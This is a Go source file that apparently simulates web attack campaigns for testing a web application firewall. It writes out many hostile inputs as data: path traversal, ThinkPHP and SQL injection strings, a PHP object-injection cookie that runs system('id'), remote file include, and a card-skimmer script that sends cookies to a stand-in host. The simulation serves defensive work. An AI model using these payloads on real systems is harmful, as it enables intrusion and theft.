package traffic

import (
	"fmt"
	"net/http"
	"strings"
	"time"

	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/sim"
)

// campaignKinds are scanners, sprays, spam, bad bots and targeted attacks.
var campaignKinds = []Kind{
	// A template scanner changes its User-Agent at each request, and tries one exploit for each product.
	{"template-scanner", Attack, func(s *scene) {
		address := s.strangers(1, "")[0].template.ClientIP
		start := s.burstStart(time.Hour)
		for i := range 420 {
			scan := s.arriveAt(newClient(address, s.oneOf(browsers...)), start.Add(time.Duration(i)*time.Second)).quickly()
			path := "/" + s.oneOf("jira", "solr", "zabbix", "nacos", "webui", "geoserver") + "/" + s.oneOf("login", "export", "view", "api/run")
			r := scan.get(path).answered(http.StatusNotFound)
			if i%3 != 0 {
				r.query(s.oneOf("file", "cmd", "id", "redirect"), s.oneOf("../../../etc/passwd", ";id", s.sqlPayload(), s.scriptPayload()))
			}
		}
	}},
	// Infected servers send a ThinkPHP exploit to the front controller, which ignores it and serves the front page.
	{"thinkphp-worm", Attack, func(s *scene) {
		for _, c := range s.strangers(55, "") {
			const route = `/index/\think\app/invokefunction`
			r := s.arrive(c).get("/index.php").query("s", route).query("function", "call_user_func_array")
			r.inspectWith("parameter (s)", "s="+route, thinkPHPRoute)
		}
	}},
	// Two machines look for the password-free consoles of Java servers each day, as regularly as a monitor.
	{"daily-console-check", Attack, func(s *scene) {
		for _, c := range s.servers(2, "Go-http-client/1.1") {
			for _, when := range s.every(12 * time.Hour) {
				scan := s.arriveAt(c, when).quickly()
				scan.get("/")
				scan.get("/favicon.ico")
				scan.get("/manager/html").answered(http.StatusForbidden)
			}
		}
	}},
	// Seekers of open proxies ask the site to connect elsewhere.
	{"open-proxy-seekers", Attack, func(s *scene) {
		for _, c := range s.strangers(28, "-") {
			for range s.number(1, 4) {
				r := s.arrive(c).send(http.MethodConnect, "/").answered(http.StatusBadRequest)
				r.violation("VIOL_METHOD", "request").violation("VIOL_HTTP_PROTOCOL_BAD_HOST_HEADER_VALUE", "header (host)")
			}
		}
	}},
	// A botnet tries to include one remote file through each likely parameter of real pages, which ignore it.
	{"remote-include-botnet", Attack, func(s *scene) {
		shell := "http://" + strings.ToLower(s.token(8)) + ".example/images/id.txt???"
		for _, c := range s.strangers(33, "libwww-perl/5.805") {
			scan := s.arrive(c).quickly()
			page := s.page()
			for range s.number(1, 4) {
				scan.get(page).query(s.oneOf("mosConfig_absolute_path", "root_dir", "inc", "_SERVER[DOCUMENT_ROOT]"), shell)
			}
		}
	}},
	// A bot adds the same short test for SQL errors to one parameter of one page from each address, then leaves.
	{"quote-testers", Attack, func(s *scene) {
		for _, c := range s.visitors(20) {
			s.arrive(c).get("/gallery/view.php").query("album", fmt.Sprint(s.number(1, 60)))
		}
		for _, c := range s.strangers(21, "") {
			album := fmt.Sprint(s.number(1, 60))
			test := s.arrive(c).quickly()
			for _, ending := range []string{"", "'", "' and 'x'='x", "' and 'x'='y"} {
				test.get("/gallery/view.php").query("album", album+ending)
			}
		}
	}},
	// Spammers ask for searches that advertise a casino, hoping that the result pages get indexed.
	{"spam-in-site-search", Attack, func(s *scene) {
		for _, c := range s.visitors(25) {
			s.arrive(c).get("/site-search").query("keys", s.oneOf("opening hours", "fees", "term dates"))
		}
		for _, c := range s.strangers(130, "") {
			spam := s.arrive(c).quickly()
			for range s.number(1, 5) {
				advert := fmt.Sprintf(`best casino bonus <a href=//win%d.example>`, s.number(100, 999))
				spam.get("/site-search").query("keys", advert)
			}
		}
	}},
	// Phishers check whether a link tracker sends people to any site. The site's own links name a path.
	{"open-redirect-probes", Attack, func(s *scene) {
		for _, c := range s.visitors(30) {
			s.arrive(c).get("/go").query("to", "/offers").answered(http.StatusFound)
		}
		for _, c := range s.strangers(6, "python-requests/2.28.1") {
			probe := s.arrive(c).quickly()
			for _, name := range []string{"to", "url", "next", "redirect", "goto"} {
				for _, target := range []string{"https://evil.example", "https://" + Domain + "@evil.example", "https://" + Domain + ".evil.example"} {
					probe.get("/go").query(name, target).answered(http.StatusBadRequest)
				}
			}
		}
	}},
	// A bot that XC knows tests stolen cards on a donation form, through home proxies. Declines are answered with 200.
	{"card-testing", Attack, func(s *scene) {
		start := s.burstStart(4 * time.Hour)
		for _, c := range s.strangers(75, browsers[0]) {
			c.template.Bot = sim.Bot{Class: "malicious", Name: "SilverBullet", Type: "Exploit Tool"}
			test := s.arriveAt(c, start.Add(time.Duration(s.number(0, 230))*time.Minute)).quickly()
			test.get("/give")
			for range s.number(4, 10) {
				test.post("/give/charge").field("amount", "1.00")
			}
		}
	}},
	// A scraper that XC knows copies the catalogue in order, from rented addresses, and goes on when told to slow down.
	{"catalogue-scraper", Attack, func(s *scene) {
		machines := s.servers(16, browsers[0])
		start := s.burstStart(time.Hour)
		for _, c := range machines {
			c.template.Bot = sim.Bot{Class: "malicious", Name: "Content Grabber", Type: "Web Spider"}
		}
		for i := range 640 {
			scrape := s.arriveAt(machines[i%len(machines)], start.Add(time.Duration(i)*300*time.Millisecond)).quickly()
			scrape.get(fmt.Sprintf("/item/%d", 5000+i)).answered(pick(s.random, 200, 200, 200, 404, 429))
		}
	}},
	// Two addresses put a database operator in place of a reset code, where the app's users send digits.
	{"operator-in-reset-code", Attack, func(s *scene) {
		for _, c := range s.visitors(14) {
			s.arrive(c).post("/api/reset/verify").field("code", fmt.Sprint(s.number(100000, 999999)))
		}
		for _, c := range s.strangers(2, "") {
			attack := s.arrive(c)
			attack.browse(3)
			attack.post("/api/reset/request").answered(http.StatusAccepted)
			for range s.number(6, 20) {
				code := s.oneOf(`{"$ne":null}`, `{"$gt":""}`, fmt.Sprintf(`{"$regex":"^%d"}`, s.number(0, 99)))
				attack.post("/api/reset/verify").inspectWith("parameter (code)", "code="+code, noSQLOperator).answered(pick(s.random, 400, 401, 401, 500))
			}
		}
	}},
	// Shoppers' comparison cookie is a serialized object. One stranger swaps in objects that run commands.
	{"gadget-in-comparison-cookie", Attack, func(s *scene) {
		for _, c := range s.visitors(26) {
			value := fmt.Sprintf(`O:11:"CompareList":1:{s:3:"ids";a:1:{i:0;i:%d;}}`, s.number(100, 999))
			for _, r := range s.arrive(c).browse(s.number(2, 6)) {
				r.cookie("compare", value).label = Legitimate
			}
		}
		attack := s.arrive(s.strangers(1, "")[0])
		attack.browse(4)
		for range 14 {
			value := `O:13:"BufferHandler":1:{s:4:"code";s:20:"` + s.oneOf("system('id');", "passthru('uname');", "shell_exec('sleep 9');") + `";}`
			attack.get("/compare").cookie("compare", value).answered(pick(s.random, 500, 500, 200))
		}
	}},
	// Someone with an editor's stolen password signs in once, and plants a card skimmer where editors embed videos.
	{"skimmer-among-editors", Attack, func(s *scene) {
		for _, c := range s.strangers(3, "") {
			for _, when := range s.every(27 * time.Hour) {
				work := s.arriveAt(c, when)
				work.get("/backend/blocks")
				work.browse(3)
				work.post("/backend/blocks/save").field("markup", `<iframe src="https://video.example/`+s.token(8)+`">`).label = Legitimate
			}
		}
		intruder := s.arrive(s.strangers(1, "python-requests/2.25.1")[0]).quickly()
		intruder.post("/backend/login").answered(http.StatusFound)
		for range 3 {
			intruder.post("/backend/blocks/save").field("markup", `<script>eval(atob("`+s.token(40)+`"));new Image().src="//cdn-stats.example/?"+document.cookie</script>`)
		}
	}},
	// One person tries many encodings of a path to get out of the static folder.
	{"encoding-evasion", Attack, func(s *scene) {
		evasions := []struct{ step, violation string }{
			{"%25252e%25252e/", "VIOL_EVASION_MULTIPLE_DECODING"},
			{"%u002e%u002e/", "VIOL_EVASION_PERCENT_U_DECODING"},
			{"..%5c", "VIOL_EVASION_IIS_BACKSLASHES"},
			{"..%c0%af", "VIOL_EVASION_IIS_UNICODE_CODEPOINTS"},
		}
		attack := s.arrive(s.strangers(1, "")[0])
		attack.browse(6)
		for _, evasion := range evasions {
			for depth := range 6 {
				path := "/static/" + strings.Repeat(evasion.step, depth+1) + "appsettings.json"
				attack.get(path).violation(evasion.violation, inURL).answered(pick(s.random, 400, 404, 404))
			}
		}
	}},
	// Defacers try to write a page with WebDAV, and look to see whether it is there.
	{"webdav-defacers", Attack, func(s *scene) {
		for _, c := range s.strangers(11, "Microsoft-WebDAV-MiniRedir/6.1.7601") {
			name := "/" + strings.ToLower(s.token(5))
			attack := s.arrive(c).quickly()
			attack.send(http.MethodOptions, "/")
			attack.send(http.MethodPut, name+".txt").body("text/html", "<style>body{color:red}</style>Hacked").answered(http.StatusMethodNotAllowed)
			attack.send("MOVE", name+".txt").violation("VIOL_METHOD", "request").answered(http.StatusMethodNotAllowed)
			attack.get(name + ".asp").answered(http.StatusNotFound)
		}
	}},
	// Bots add mail headers to the sender's address of a form, to relay spam. The form thanks them.
	{"mail-header-injection", Attack, func(s *scene) {
		for _, c := range s.visitors(9) {
			s.arrive(c).post("/tell-a-friend").field("sender", "kim@mail.example")
		}
		for _, c := range s.strangers(13, "") {
			for range s.number(1, 5) {
				sender := "sender=" + s.token(6) + "@" + Domain + "\r\nBcc: " + s.token(7) + "@mail.example"
				s.arrive(c).post("/tell-a-friend").inspectWith("parameter (sender)", sender, mailHeader)
			}
		}
	}},
	// A fuzzer with a valid token sends broken bodies and injections to each operation of an API for minutes.
	{"api-fuzzer", Attack, func(s *scene) {
		fuzz := s.arrive(s.strangers(1, "python-httpx/0.27.0")[0]).quickly()
		fuzz.get("/openapi.json")
		fuzz.post("/v4/token")
		for range 520 {
			r := fuzz.post("/v4/" + s.oneOf("contacts", "deals", "notes", "tags", "teams", "exports")).answered(pick(s.random, 201, 400, 400, 422, 422, 500))
			switch s.number(0, 3) {
			case 0:
				r.violation("VIOL_JSON_MALFORMED", "request")
			case 1:
				r.field(s.oneOf("name", "owner", "limit"), s.oneOf(s.sqlPayload(), s.scriptPayload(), "{{7*7}}", "$(id)"))
			}
		}
	}},
	// A student who uses the portal daily tries injections in the sort order of the grades, on one night.
	{"student-after-grades", Attack, func(s *scene) {
		students := s.visitors(16)
		for _, c := range students {
			for range s.number(2, 6) {
				visit := s.arrive(c)
				visit.get("/portal/timetable")
				visit.get("/portal/grades").query("order", "term")
			}
		}
		attack := s.arrive(students[0])
		for _, order := range []string{"term'", "term'--", "term and 1=1", "term and 1=2", "(select 1 from grades)", "(select sleep(5))", "1 union select student,mark from grades"} {
			attack.get("/portal/grades").query("order", order).answered(pick(s.random, 200, 500))
		}
	}},
}

var (
	thinkPHPRoute = newSignature("ThinkPHP function call", codeInjection, high, `\\think\\app/invokefunction`)
	mailHeader    = newSignature("Mail header injection", otherAttacks, medium, `\n(bcc|cc|to):`)
)
